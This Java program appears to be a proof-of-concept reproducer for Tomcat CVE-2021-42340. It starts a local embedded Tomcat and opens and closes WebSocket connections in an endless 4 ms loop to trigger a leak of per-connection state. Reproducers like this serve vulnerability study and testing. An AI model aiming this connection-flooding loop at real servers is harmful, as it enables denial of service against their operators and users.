import java.net.Socket;
import javax.websocket.*;
import javax.websocket.server.*;
import org.apache.catalina.startup.Tomcat;
import org.apache.tomcat.websocket.server.WsSci;

// Tomcat, CVE-2021-42340: the counters of each WebSocket are kept after it has closed.
public class Sockets {
    @ServerEndpoint("/chat")
    public static class Chat {
        @OnMessage
        public void hear(String text) {}
    }

    public static void main(String[] words) throws Exception {
        var tomcat = new Tomcat();
        tomcat.setPort(0);
        tomcat.getConnector().setProperty("address", "127.0.0.1");
        var site = tomcat.addContext("", System.getProperty("user.dir"));
        site.addServletContainerInitializer(new WsSci(), java.util.Set.of(Chat.class));
        Tomcat.addServlet(site, "files", "org.apache.catalina.servlets.DefaultServlet");
        site.addServletMappingDecoded("/", "files");
        tomcat.start();
        byte[] hello = ("GET /chat HTTP/1.1\r\nHost: shop\r\nUpgrade: websocket\r\nConnection: Upgrade\r\n"
            + "Sec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==\r\nSec-WebSocket-Version: 13\r\n\r\n").getBytes();
        byte[] goodbye = {(byte) 0x88, (byte) 0x80, 0, 0, 0, 0};
        System.out.println("ready");
        for (;; Thread.sleep(4)) {
            try (var client = new Socket("127.0.0.1", tomcat.getConnector().getLocalPort())) {
                client.getOutputStream().write(hello);
                if (!new String(client.getInputStream().readNBytes(12)).endsWith("101")) System.exit(1);
                client.getOutputStream().write(goodbye);
                client.getInputStream().readAllBytes();
            }
        }
    }
}
